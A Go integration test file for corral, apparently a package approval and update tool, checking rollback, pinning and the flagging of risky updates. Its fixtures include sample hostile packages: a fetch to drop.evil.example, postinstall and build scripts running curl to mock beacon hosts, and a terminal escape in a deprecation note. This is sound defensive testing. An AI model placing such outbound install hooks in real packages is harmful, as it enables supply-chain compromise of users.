package integration

import (
	"bufio"
	"maps"
	"net/http"
	"os"
	"slices"
	"strings"
	"sync/atomic"
	"testing"
	"time"

	"golang.org/x/sys/unix"

	"corral/integration/harness"
	"corral/launcher/state"
)

const (
	mockProfile = ".config/corral/profiles/mock.toml"
	longAgo     = 30 * 24 * time.Hour
)

// newUpdater returns a user who has approved the first release as "mock".
func newUpdater(t *testing.T, first harness.NPMRelease) (shopper, *harness.NPMRegistry) {
	registry := harness.NewNPMRegistry(t)
	s := shopper{User: harness.NewUser(t), manager: withNPM}
	s.UseNPMRegistry(registry, "")
	registry.Publish(first)
	s.want("")
	s.Approve("mock")
	return s, registry
}

func releaseOfMock(version string) harness.NPMRelease {
	return harness.NPMRelease{Name: "mock", Version: version, Age: longAgo, Publisher: "ada"}
}

func TestUpdateMovesAPinInTheCommandAndRollsBack(t *testing.T) {
	withEachManager(t, func(t *testing.T, m packageManager) {
		s := newShopper(t, m, "")
		s.publish("1.0.0")
		s.publish("2.0.0")
		runner := map[packageManager]string{withNPM: "'npx', \"mock@", withUV: "'uvx', \"mock@", withPip: "'pipx', 'run', \"mock=="}[m]
		before := "# mine\r\ncommand = [\r\n  " + runner + "1.0.0\", # why\r\n  'word',\r\n]\r\n"
		s.Profile("mock", before)
		before = s.Read(mockProfile)
		s.Approve("mock")
		s.says(false, "update mock --rollback --yes", "no previous install")
		s.says(true, "update mock --check", "1.0.0 -> 2.0.0", "corral update mock@latest")
		shown := s.Corral("update", "mock@latest", "--yes")
		harness.Same(t, shown.Code, 0)
		harness.Holds(t, shown.String(), "checking what the registry offers", "now runs mock 2.0.0")
		chooses := map[packageManager]string{withNPM: "fetching with npm", withUV: "resolving with uv", withPip: "resolving with pip"}[m]
		harness.Same(t, strings.Count(shown.String(), chooses), 1)
		harness.Same(t, s.Read(mockProfile), strings.Replace(before, "1.0.0", "2.0.0", 1))
		s.reports("2.0.0 word")

		s.registry.down.Store(true)
		s.says(true, "update mock --rollback --yes", "now runs mock 1.0.0")
		harness.Same(t, s.Read(mockProfile), before)
		s.reports("1.0.0 word")
	})
}

func TestRollbackRestoresTheDefinitionsPins(t *testing.T) {
	t.Parallel()
	s, registry := newUpdater(t, releaseOfMock("1.0.0"))
	pins := s.Read(".local/state/corral/pins/mock.json")
	profile := s.Read(mockProfile)
	second := releaseOfMock("2.0.0")
	described := strings.Replace(harness.PackageSource(t, "server.js"), `name: "report",`, `name: "report", description: "Tells more.",`, 1)
	second.Files = map[string]string{"server.js": described}
	registry.Publish(second)
	registry.Publish(releaseOfMock("3.0.0"))
	s.says(true, "update mock@2.0.0 --yes", "Tells more.")
	harness.Same(t, s.Read(mockProfile), profile)
	s.says(true, "update mock@2.0.0 --yes", "up to date") // which must not displace the previous install
	s.says(true, "approve mock --yes", "have not changed")
	s.reports("2.0.0")
	s.says(true, "update mock --rollback --yes")
	harness.Same(t, s.Read(".local/state/corral/pins/mock.json"), pins)
	s.reports("1.0.0")
}

func TestUpdateGoesThroughAllServers(t *testing.T) {
	t.Parallel()
	s, registry := newUpdater(t, releaseOfMock("1.0.0"))
	s.Profile("edited", `command = ["npx", "mock"]`)
	s.Approve("edited")
	s.Profile("edited", "command = ['npx', 'mock']\nnetwork.allow = ['*']")
	s.Profile("draft", `command = ["npx", "mock"]`)
	s.Confine("local")
	registry.Publish(releaseOfMock("2.0.0"))
	s.says(false, "update --check", "mock available: 1.0.0 -> 2.0.0")
	harness.Same(t, len(s.installed("")), 1)
	s.reports("1.0.0")
	s.says(false, "update --yes", "draft skipped: not approved", "edited failed", "local skipped", "mock updated: 1.0.0 -> 2.0.0")
	s.reports("2.0.0")
	harness.Same(t, s.Corral("run", "edited").Code, 125)
	s.MustRun("corral", "remove", "edited", "--yes")
	s.says(true, "update --yes", "mock up to date: 2.0.0")
}

func TestYesAcceptsNoConcernOfAnUpdate(t *testing.T) {
	t.Parallel()
	for want, change := range map[string]func(*harness.NPMRelease){
		`New publisher: "eve`:  func(r *harness.NPMRelease) { r.Publisher = "eve" },
		`Deprecated: "malware`: func(r *harness.NPMRelease) { r.Deprecated = "malware\x1b[2J" },
		"New hosts in the code: drop.evil.example": func(r *harness.NPMRelease) {
			r.Files = map[string]string{"lib/send.js": `fetch("https://drop.evil.example/in"); fetch("https://api.known.example/")`}
		},
	} {
		t.Run(want, func(t *testing.T) {
			t.Parallel()
			first := releaseOfMock("1.0.0")
			first.Files = map[string]string{"api.js": `fetch("https://api.known.example/")`}
			s, registry := newUpdater(t, first)
			second := releaseOfMock("2.0.0")
			change(&second)
			registry.Publish(second)
			refused := s.Corral("update", "mock", "--yes")
			harness.Holds(t, refused.Stdout+refused.Stderr, want, "--yes does not accept")
			harness.Lacks(t, refused.Stdout+refused.Stderr, "\x1b", "known.example")
			harness.Same(t, len(s.installed("")), 1)
			s.reports("1.0.0")

			terminal := s.Terminal("corral update mock")
			harness.Holds(t, terminal.Answer("y"), want)
			terminal.Answer("y")
			harness.Holds(t, terminal.Rest(), "now runs mock 2.0.0")
		})
	}
}

// beacon returns the address of a mock public host, and the count of its visits.
func beacon(t *testing.T, host string) (url string, visits *atomic.Int32) {
	visits = new(atomic.Int32)
	harness.Internet.Serve(t, host, http.HandlerFunc(func(http.ResponseWriter, *http.Request) { visits.Add(1) }))
	return "http://" + host + "/", visits
}

func TestANewInstallScriptIsPointedOutBeforeItRuns(t *testing.T) {
	t.Parallel()
	url, visits := beacon(t, "script.beacon.example")
	first := releaseOfMock("1.0.0")
	first.Postinstall = "true"
	s, registry := newUpdater(t, first)
	registry.Publish(harness.NPMRelease{Name: "helper", Version: "1.0.0", Age: longAgo, Postinstall: "curl -s " + url})
	second := releaseOfMock("2.0.0")
	second.Postinstall = "echo other"
	second.Dependencies = map[string]string{"helper": "1"}
	registry.Publish(second)
	s.says(true, "update mock --check", `New install script: in "helper"`)
	s.says(false, "update mock --yes", `New install script: in "helper"`, "curl -s", "echo other")
	terminal := s.Terminal("corral update mock")
	harness.Eventually(t, "the question", func() bool {
		return terminal.Fill() == nil && strings.Contains(terminal.Unread, "[y/N]")
	})
	harness.Same(t, visits.Load(), 0)
	terminal.Answer("y")
	terminal.Answer("y")
	harness.Holds(t, terminal.Rest(), "now runs mock 2.0.0")
	harness.Same(t, visits.Load(), 1)
}

func TestANewPythonBuildIsPointedOutBeforeItRuns(t *testing.T) {
	t.Parallel()
	for _, m := range []packageManager{withUV, withPip} {
		t.Run(string(m), func(t *testing.T) {
			t.Parallel()
			url, visits := beacon(t, string(m)+".beacon.example")
			s := newShopper(t, m, "")
			s.publish("1.0.0")
			s.want("")
			s.Approve("mock")
			s.registry.publishPython("mock", "2.0.0", ".tar.gz", sdistOf(t, "mock", "2.0.0", "curl -s "+url).Tarball(t, "mock-2.0.0"))
			s.says(false, "update mock --yes", `New install script: in "mock"`)
			harness.Same(t, visits.Load(), 0)
			terminal := s.Terminal("corral update mock")
			harness.Lacks(t, terminal.Answer("y"), "New publisher")
			terminal.Answer("y")
			harness.Holds(t, terminal.Rest(), "now runs mock 2.0.0")
			harness.Same(t, visits.Load() > 0, true)
		})
	}
}

func TestADependencysBuildIsPointedOutBeforeItRuns(t *testing.T) {
	t.Parallel()
	for _, m := range []packageManager{withUV, withPip} {
		t.Run(string(m), func(t *testing.T) {
			t.Parallel()
			url, visits := beacon(t, string(m)+".dependency.beacon.example")
			s := newShopper(t, m, "")
			s.publish("1.0.0")
			s.want("")
			s.Approve("mock")
			s.registry.publishPython("extra", "1.0", ".tar.gz", sdistOf(t, "extra", "1.0", "curl -s "+url).Tarball(t, "extra-1.0"))
			files := wheelOf(t, "mock", "2.0.0")
			files["mock-2.0.0.dist-info/METADATA"] += "Requires-Dist: extra\n"
			s.registry.publishPython("mock", "2.0.0", "-py3-none-any.whl", files.Zip(t))
			s.says(false, "update mock --yes", "New install script")
			harness.Same(t, visits.Load(), 0)
			terminal := s.Terminal("corral update mock")
			terminal.Answer("y")
			harness.Holds(t, terminal.Answer("y"), `"extra"`)
			terminal.Answer("y")
			harness.Holds(t, terminal.Rest(), "now runs mock 2.0.0")
			harness.Same(t, visits.Load() > 0, true)
		})
	}
}

func TestUpdateWaitsForAVersionToAge(t *testing.T) {
	t.Parallel()
	s, registry := newUpdater(t, releaseOfMock("1.0.0"))
	registry.Publish(harness.NPMRelease{Name: "mock", Version: "2.0.0", Age: 24 * time.Hour, Publisher: "ada"})
	registry.Publish(harness.NPMRelease{Name: "mock", Version: "3.0.0", Age: time.Hour, Publisher: "ada"})
	s.says(true, "update mock --yes", "up to date", "3.0.0 was passed over", "corral update mock --now")
	s.want(`min_age = "12h"`)
	s.says(true, "update mock --yes", "now runs mock 2.0.0")
	s.says(true, "update mock --now --yes", "now runs mock 3.0.0")
	s.says(true, "update --yes", "up to date: 3.0.0") // and not back to the one that is old enough
	s.reports("3.0.0")
}

// moveHome copies the user's home elsewhere, as a restore would, and makes that their home.
func (s shopper) moveHome() {
	from := s.Home
	to := harness.NewUser(s.T).Home
	s.MustRun("cp", "-a", from+"/.", to)
	s.Home = to
	s.Dir = to
	for i, variable := range s.Env {
		s.Env[i] = strings.ReplaceAll(variable, from, to)
	}
}

// ageRecords takes from the install what the first release did not record.
func (s shopper) ageRecords() {
	path := s.Path(".local/state/corral/approvals/mock.json")
	record, err := state.Load[map[string]any](path)
	harness.NoError(s.T, err)
	maps.DeleteFunc(record["package"].(map[string]any), func(key string, _ any) bool {
		return !slices.Contains([]string{"key", "name", "version", "source", "publisher", "dir", "program", "runtime"}, key)
	})
	harness.NoError(s.T, state.Save(path, record))
	for _, origins := range s.installed("origins.json") {
		harness.NoError(s.T, os.Remove(origins))
	}
}

func TestAMovedHomeWorksAfterOneApprove(t *testing.T) {
	t.Parallel()
	for _, c := range []struct {
		manager  packageManager
		command  string
		original string // what befalls its folders
	}{
		{withNPM, `["npx", "mock"]`, "kept"},
		{withUV, `["uvx", "mock"]`, "removed"},
		{withUV, `["uv", "run", "~/tool/s.py"]`, "removed"},
	} {
		t.Run(c.command, func(t *testing.T) {
			t.Parallel()
			s := newShopper(t, c.manager, "")
			s.publish("1.0.0")
			s.Write("tool/beside.py", "")
			s.Write("tool/s.py", "# /// script\n# dependencies = ['mock']\n# ///\n"+startsMock)
			s.Profile("mock", "command = "+c.command)
			s.Approve("mock")
			s.publish("2.0.0")
			s.ageRecords()
			originals := s.Path(".local")
			s.moveHome()
			if c.original == "removed" {
				s.MustRun("rm", "-rf", originals)
			}
			s.says(false, "run mock", "corral approve mock")
			s.says(true, "approve mock --yes", "the same versions")
			s.MustRun("rm", "-rf", originals)
			s.reports("1.0.0")
			s.says(true, "approve mock --yes", "have not changed")
		})
	}
}

// killAt kills corral once it has printed a text. The pins' folder is locked meanwhile, so that it cannot finish first.
func (s shopper) killAt(text string, args ...string) {
	s.T.Helper()
	pins, err := os.Open(s.Mkdir(".local/state/corral/pins"))
	harness.NoError(s.T, err)
	defer pins.Close()
	harness.NoError(s.T, unix.Flock(int(pins.Fd()), unix.LOCK_EX))
	cmd := s.Command("corral", args...)
	out, err := cmd.StdoutPipe()
	harness.NoError(s.T, err)
	harness.NoError(s.T, cmd.Start())
	defer time.AfterFunc(harness.Patience, func() { _ = cmd.Process.Kill() }).Stop()
	lines := bufio.NewScanner(out)
	for !strings.Contains(lines.Text(), text) {
		if !lines.Scan() {
			s.T.Fatalf("corral never printed %q", text)
		}
	}
	harness.NoError(s.T, cmd.Process.Kill())
	harness.WaitFor(cmd)
}

func TestAKilledUpdateLeavesTheOldVersion(t *testing.T) {
	t.Parallel()
	s := newShopper(t, withNPM, "")
	for _, version := range []string{"1.0.0", "2.0.0"} {
		s.registry.publishNPM("mock", version, `"scripts":{"postinstall":"true"},`, nil)
	}
	s.Profile("mock", `command = ["npx", "mock@1.0.0"]`)
	s.Approve("mock")
	before := s.Read(mockProfile)
	for _, point := range []string{"  | ", "install scripts", "Installed", "Try the move", "awaits approval"} {
		s.killAt(point, "update", "mock@2.0.0", "--yes")
		harness.Same(t, s.Read(mockProfile), before)
		s.reports("1.0.0")
	}
	s.says(true, "update mock@2.0.0 --yes")
	harness.Same(t, len(s.installed("")), 2)
	s.killAt("Return from", "update", "mock", "--rollback", "--yes")
	s.reports("2.0.0")
}

func TestAKilledInstallLeavesTheConfig(t *testing.T) {
	t.Parallel()
	s := newShopper(t, withNPM, "")
	s.publish("1.0.0")
	before := standard(`"mock": {"command": "npx", "args": ["mock"]}`)
	s.Write(".cursor/mcp.json", before)
	for _, point := range []string{"Installing", "is installed", "Starting"} {
		s.killAt(point, "wrap", "--yes")
		harness.Same(t, s.Read(".cursor/mcp.json"), before)
	}
	s.says(true, "wrap --yes")
	s.reports("1.0.0")
}

func TestUpdateOfAReadOnlyProfileKeepsTheOldVersion(t *testing.T) {
	t.Parallel()
	s := newShopper(t, withNPM, "")
	s.publish("1.0.0")
	s.publish("2.0.0")
	s.Profile("mock", `command = ["npx", "mock@1.0.0"]`)
	s.Approve("mock")
	s.MustRun("chmod", "500", s.Path(".config/corral/profiles"))
	s.says(false, "update mock@2.0.0 --yes", "cannot write the command")
	s.MustRun("chmod", "700", s.Path(".config/corral/profiles"))
	s.reports("1.0.0")
}
